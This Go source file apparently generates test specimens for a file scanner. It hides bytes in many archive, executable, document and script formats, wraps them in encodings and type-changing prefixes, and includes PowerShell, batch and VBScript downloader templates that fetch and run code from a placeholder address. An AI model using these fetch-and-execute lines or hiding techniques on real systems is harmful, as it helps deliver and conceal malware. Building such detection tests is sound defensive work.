package container

import (
	"archive/tar"
	"archive/zip"
	"bytes"
	"compress/flate"
	"compress/gzip"
	"compress/zlib"
	"encoding/ascii85"
	"encoding/base32"
	"encoding/base64"
	"encoding/hex"
	"fmt"
	"io"
	"maps"
	"math/rand/v2"
	"slices"
	"strings"

	"github.com/andybalholm/brotli"
	"github.com/klauspost/compress/zstd"
	"github.com/pierrec/lz4/v4"
	"github.com/ulikunitz/xz"
	"github.com/ulikunitz/xz/lzma"

	"tribunal/shared/formats/archive/archivetest"
	"tribunal/shared/formats/media/mediatest"
	"tribunal/shared/text"
	"tribunal/specimens/documents"
	"tribunal/specimens/packages"
)

const ordinaryWords = "The committee met on Tuesday, and the minutes of the last meeting were read and agreed.\n"

// carrier builds a harmless file that holds spare bytes in a place of its format.
type carrier func(spare string) string

func carriers() map[string]carrier {
	pe := func(p packages.PE) string { return string(p.Bytes()) }
	rates := []packages.Class{{Name: "org.example.Rates", Strings: []string{"rates"}}}
	all := map[string]carrier{
		"zip member": func(spare string) string { return zipOf("note.txt", ordinaryWords, "extra.dat", spare) },
		"zip comment": func(spare string) string {
			return written(func(w io.Writer) io.WriteCloser {
				z := zip.NewWriter(w)
				must(must(z.Create("note.txt")).Write([]byte(ordinaryWords)))
				must(0, z.SetComment(spare))
				return closerOf(z)
			}, "")
		},
		"zip extra field": func(spare string) string {
			return written(func(w io.Writer) io.WriteCloser {
				z := zip.NewWriter(w)
				field := append([]byte{0x77, 0x77, byte(len(spare)), byte(len(spare) >> 8)}, spare...)
				must(must(z.CreateHeader(&zip.FileHeader{Name: "note.txt", Extra: field})).Write([]byte(ordinaryWords)))
				return closerOf(z)
			}, "")
		},
		"zip member's slack": func(spare string) string {
			plain := must(zip.NewReader(strings.NewReader(zipOf("note.txt", ordinaryWords)), int64(len(zipOf("note.txt", ordinaryWords))))).File[0]
			packed := string(must(io.ReadAll(must(plain.OpenRaw())))) + spare
			return written(func(w io.Writer) io.WriteCloser {
				z, header := zip.NewWriter(w), plain.FileHeader
				header.CompressedSize64 = uint64(len(packed))
				must(io.WriteString(must(z.CreateRaw(&header)), packed))
				return closerOf(z)
			}, "")
		},
		"tar member": func(spare string) string {
			return written(func(w io.Writer) io.WriteCloser {
				archive := tar.NewWriter(w)
				must(0, archive.WriteHeader(&tar.Header{Name: "extra.dat", Size: int64(len(spare))}))
				return archive
			}, spare)
		},
		"gzip extra field": func(spare string) string {
			return written(func(w io.Writer) io.WriteCloser {
				z := gzip.NewWriter(w)
				z.Extra = []byte(spare)
				return z
			}, ordinaryWords)
		},
		"zstd skippable frame": func(spare string) string {
			return wrappings["zstd"](ordinaryWords) + string(mediatest.Little("\x50\x2a\x4d\x18", len(spare), spare))
		},
		"xz tail":  func(spare string) string { return wrappings["xz"](ordinaryWords) + spare },
		"lz4 tail": func(spare string) string { return wrappings["lz4"](ordinaryWords) + spare },
		"7z member": func(spare string) string {
			return archivetest.SevenZip(archivetest.Folder{Method: "\x21", Properties: "\x10", Packed: archivetest.LZMA2(spare), Size: len(spare), Content: spare})
		},
		"rar member":      func(spare string) string { return rarOf("extra.dat", spare) },
		"cabinet's slack": func(spare string) string { return archivetest.Cabinet(1, 5, "rates"+spare[:min(len(spare), 32000)]) },
		"deb member": func(spare string) string {
			return fmt.Sprintf("!<arch>\n%-48s%-10d`\n2.0\n%-48s%-10d`\n%s", "debian-binary", 4, "extra", len(spare), spare)
		},
		"asar member": func(spare string) string {
			directory := fmt.Sprintf(`{"files":{"extra.dat":{"size":%d,"offset":"0"}}}`, len(spare))
			return string(mediatest.Little(4, len(directory)+8, len(directory)+4, len(directory), directory, spare))
		},
		"onenote file": func(spare string) string {
			const mark = "\xe7\x16\xe3\xbd\x65\x26\x11\x45\xa4\xc4\x8d\x4d\x0b\x7a\x9e\xac"
			return string(mediatest.Little("\xe4\x52\x5c\x7b\x8c\xd8\xa7\x4d", mark, len(spare), make([]byte, 16), spare))
		},
		"pe resource": func(spare string) string { return pe(packages.PE{Resources: [][]byte{[]byte(spare)}}) },
		"pe section": func(spare string) string {
			return pe(packages.PE{Sections: []packages.Section{{Name: ".extra", Data: []byte(spare), Characteristics: packages.Data}}})
		},
		"pe overlay":  func(spare string) string { return pe(packages.PE{Overlay: []byte(spare)}) },
		"elf tail":    func(spare string) string { return string(packages.ELF{}.Bytes()) + spare },
		"mach-o tail": func(spare string) string { return string(packages.MachO{}.Bytes()) + spare },
		"jar member": func(spare string) string {
			return string(packages.JAR(rates, packages.Entry{Name: "extra.dat", Data: []byte(spare)}))
		},
		"apk member": func(spare string) string {
			return string(packages.App{Package: "org.example", Classes: rates, Others: []packages.Entry{{Name: "assets/extra", Data: []byte(spare)}}}.Bytes())
		},
		"dex tail":  func(spare string) string { return string(packages.DEX(rates...)) + "\n" + spare },
		"text tail": func(spare string) string { return strings.Repeat(ordinaryWords, 300) + spare },
		"json tail": func(spare string) string { return "[" + strings.Repeat("1,", 40_000) + "1]\n" + spare },
		"xml tail":  func(spare string) string { return "<?xml version='1.0'?>\n<a>" + ordinaryWords + "</a>\n" + spare },
		"html tail": func(spare string) string { return "<html><body><p>" + ordinaryWords + "</p></body></html>\n" + spare },
		"script tail": func(spare string) string {
			return "#!/bin/sh\necho rates\nexit 0\n" + spare
		},
		"unknown bytes": func(spare string) string { return strings.Repeat("\x01\x02\x03\x00\x00", 500) + spare },
	}
	maps.Copy(all, diskCarriers())
	for name := range must(documents.Roomy("")) {
		all[name] = func(spare string) string { return must(documents.Roomy(spare))[name] }
	}
	for _, name := range mediatest.Names() {
		all[name] = func(spare string) string { return string(mediatest.With(name, []byte(spare))) }
	}
	maps.Copy(all, mailCarriers())
	maps.Copy(all, installerCarriers())
	maps.Copy(all, managedCarriers())
	return all
}

type closer struct {
	io.Writer
	io.Closer
}

func closerOf(c io.Closer) io.WriteCloser { return closer{io.Discard, c} }

func written(open func(io.Writer) io.WriteCloser, content string) string {
	var out bytes.Buffer
	w := open(&out)
	must(io.WriteString(w, content))
	must(0, w.Close())
	return out.String()
}

func through[W io.WriteCloser](open func(io.Writer) W) func(string) string {
	return func(s string) string { return written(func(w io.Writer) io.WriteCloser { return open(w) }, s) }
}

func inLines(s string, width int, end string) string {
	var lines []string
	for line := range slices.Chunk([]byte(s), width) {
		lines = append(lines, string(line))
	}
	return strings.Join(lines, end)
}

// wrappings are what a standard decompressor or decoder takes off, wherever it stands.
var wrappings = map[string]func(string) string{
	"gzip":   through(gzip.NewWriter),
	"zlib":   through(zlib.NewWriter),
	"xz":     through(func(w io.Writer) *xz.Writer { return must(xz.WriterConfig{DictCap: 1 << 16}.NewWriter(w)) }),
	"lzma":   through(func(w io.Writer) *lzma.Writer { return must(lzma.WriterConfig{DictCap: 1 << 16}.NewWriter(w)) }),
	"zstd":   through(func(w io.Writer) *zstd.Encoder { return must(zstd.NewWriter(w, zstd.WithWindowSize(1<<16))) }),
	"lz4":    through(lz4.NewWriter),
	"zip":    func(s string) string { return zipOf("inner", s) },
	"base64": func(s string) string { return base64.StdEncoding.EncodeToString([]byte(s)) },
	"mime":   func(s string) string { return inLines(base64.StdEncoding.EncodeToString([]byte(s)), 76, "\r\n") },
	"url":    func(s string) string { return base64.RawURLEncoding.EncodeToString([]byte(s)) },
	"base32": func(s string) string { return "\n" + base32.StdEncoding.EncodeToString([]byte(s)) + "\n" },
	"hex":    func(s string) string { return hex.EncodeToString([]byte(s)) },
	"commented": func(s string) string {
		return "\n:: " + inLines(base64.StdEncoding.EncodeToString([]byte(s)), 60, "\r\n:: ") + "\r\n"
	},
	"hex dump": func(s string) string { return "\n" + hex.Dump([]byte(s)) },
	"ascii85":  func(s string) string { return "<~" + written(ascii85.NewEncoder, s) + "~>" },
}

// unsignedWrappings have no signature, so they are known only as the whole of a piece.
var unsignedWrappings = map[string]func(string) string{
	"deflate": through(func(w io.Writer) *flate.Writer { return must(flate.NewWriter(w, flate.BestCompression)) }),
	"brotli":  through(brotli.NewWriter),
	"xor":     func(s string) string { return string(text.XOR([]byte(s), []byte{0xa5})) },
}

// prefixes have each changed the type of a script. Its interpreter passes over all of them.
var prefixes = map[string]func(string) string{
	"none":                  func(s string) string { return s },
	"control bytes":         func(s string) string { return "# " + strings.Repeat("\x01\x02", 20) + "\n" + s },
	"a zero byte":           func(s string) string { return "\x00\n" + s },
	"line comments":         func(s string) string { return strings.Repeat("# "+ordinaryWords, 300) + s },
	"block comment":         func(s string) string { return "<#\n" + strings.Repeat(ordinaryWords, 300) + "#>\n" + s },
	"prose":                 func(s string) string { return strings.Repeat(ordinaryWords, 300) + s },
	"blank lines":           func(s string) string { return strings.Repeat(" \r\n", 9000) + s },
	"mail headers":          func(s string) string { return "From: a@example.org\nTo: b@example.org\nSubject: rates\n\n" + s },
	"array":                 func(s string) string { return "$a = @(\n" + strings.Repeat("17, 4, 209, 33,\n", 1500) + "0)\n" + s },
	"a picture's signature": func(s string) string { return "GIF89a\n" + s },
	"a page's start":        func(s string) string { return "<html>\n<body>\n" + s },
	"UTF-16 in Chinese": func(s string) string {
		return string(text.UTF16LE.Encode("# " + strings.Repeat("会议记录已经通过", 200) + "\n" + s))
	},
	"UTF-16, big-endian": func(s string) string { return string(text.UTF16BE.Encode("\ufeff" + s)) },
	"UTF-32":             func(s string) string { return string(text.UTF32LE.Encode("\ufeff" + s)) },
}

// scripts only name a reserved address, in the words with which a downloader would.
var scripts = map[string]string{
	"powershell": "$client = New-Object Net.WebClient\nInvoke-Expression ($client.DownloadString('%s'))\nWrite-Output 'iex (iwr %[1]s)'\n",
	"batch":      "@echo off\ncertutil -urlcache -split -f %s %%TEMP%%\\a.exe\nstart %%TEMP%%\\a.exe\n",
	"vbscript": "Set web = CreateObject(\"MSXML2.XMLHTTP\")\nweb.Open \"GET\", \"%s\", False\nweb.Send\n" +
		"Set host = CreateObject(\"WScript.Shell\")\nExecuteGlobal web.responseText\n",
}

func pick[T any](random *rand.Rand, from map[string]T) (string, T) {
	names := slices.Sorted(maps.Keys(from))
	name := names[random.IntN(len(names))]
	return name, from[name]
}
